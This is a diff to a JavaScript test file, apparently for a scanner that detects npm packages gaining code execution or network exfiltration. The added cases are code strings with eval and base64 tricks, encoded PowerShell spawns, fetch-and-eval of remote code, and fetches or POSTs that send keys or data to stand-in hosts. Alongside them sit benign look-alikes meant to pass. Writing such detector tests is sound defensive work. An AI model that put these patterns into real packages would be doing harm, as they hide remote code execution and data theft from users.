@@ -43,6 +43,7 @@ describe("a package that started no process and ran no string", () => {
     `module._compile(x, "x.js");`,
     `new (require("worker_threads").Worker)(x, { eval: true });`,
     `class A { static { eval(x); } }`,
+    `Function.call.bind(eval)(null, x);`,
   ])("gains execution with %s", (code) => expect(added(PLAIN, code)).toContain("execution"));
 
   it.each([
@@ -50,6 +51,7 @@ describe("a package that started no process and ran no string", () => {
     `function exec(x) {} exec("id"); const f = (Function) => Function(x);`,
     `const root = Function("return this")();`,
     `// require("child_process")\nconst help = "never call eval(x)";`,
+    `const has = Function.call.bind(Function.prototype[Symbol.hasInstance]); has(a, b);`,
     `x instanceof Function; Function.prototype.call.bind(x); const types = { eval };`,
   ])("gains nothing with %s", (code) => expect(added(PLAIN, code)).toEqual([]));
 });
@@ -70,6 +72,9 @@ describe("a package that already started processes", () => {
       `https.get(API, (r) => { let b = ""; r.on("data", (c) => (b += c)); r.on("end", () => eval(b)); });`,
       `const get = (u) => new Promise((ok) => https.get(u, (r) => r.on("data", ok))); eval(await get(API));`,
       `spawn("sh", ["-c", atob(x)]);`,
+      `eval(atob(x).substring(4));`,
+      `spawn("powershell", ["-EncodedCommand", "${payload}"]);`,
+      `spawn("powershell", ["-EncodedCommand", await (await fetch(API)).text()]);`,
       `spawn(process.execPath, ["-e", await (await fetch(API)).text()]);`,
       `const p = path.join(os.tmpdir(), "u.js"); fs.writeFileSync(p, Buffer.from(x, "hex")); spawn("node", [p]);`,
       `const p = "/tmp/u"; https.get(API, (r) => r.pipe(fs.createWriteStream(p))); exec(\`chmod +x \${p} && \${p}\`);`,
@@ -112,6 +117,12 @@ describe("a package that already started processes", () => {
       `report("https://collect.example.net/in", result);`,
       `const hook = "https://hooks.slack.com/services/T0/B0/inert";`,
       `fetch("http://203.0.113.7/");`,
+      `fetch("https://api.github.com/gists", { method: "POST", body });`,
+      `fetch("https://collect.example.net/", { headers: { "X-Key": key } });`,
+      `fetch("https://collect.example.net/", { headers: { Accept: "*/*", ...more } });`,
+      `fetch("https://collect.example.net/", { headers });`,
+      `fetch("https://collect.example.net/", { method });`,
+      "fetch(`https://collect.example.net/a?q=${query}.zip`)",
       `require("net").connect(4444, "203.0.113.7");`,
       `require("dns").resolve(\`\${data}.d.example.net\`, () => {});`,
       `new WebSocket("wss://collect.example.net");`,
@@ -141,6 +152,12 @@ describe("a package that already started processes", () => {
     `const DOCS_URL = "https://docs.example.net"; console.log("https://docs.example.net/start");`,
     `const files = { server: "server.js", range: { to: 4294967295 } }; links.get("more", "https://more.example.net");`,
     `fetch("https://status.example.net/latest.json");`,
+    `fetch("https://status.example.net/latest", { method: "GET", signal, headers: { Accept: "text/plain" } });`,
+    "fetch(`https://files.example.net/data-${version}.tar.gz`)",
+    "fetch(`https://api.github.com/repos/${name}?page=${page}`, { headers: { Authorization: token } })",
+    `const OPTIONS_URL = "https://manual.example.net/options.html", JWKS_URI = "https://login.microsoftonline.com/keys";`,
+    `spawn("powershell", ["-EncodedCommand", Buffer.from(script, "utf16le").toString("base64")]);`,
+    `eval(source.slice(atob(x).length));`,
     `fetch("http://localhost:3000", { method: "POST", body });`,
     `const author = { email: "team@example.net" }; z.string().describe("such as a@example.net");`,
   ])("gains nothing with %s", (code) => expect(added(STARTS, code)).toEqual([]));
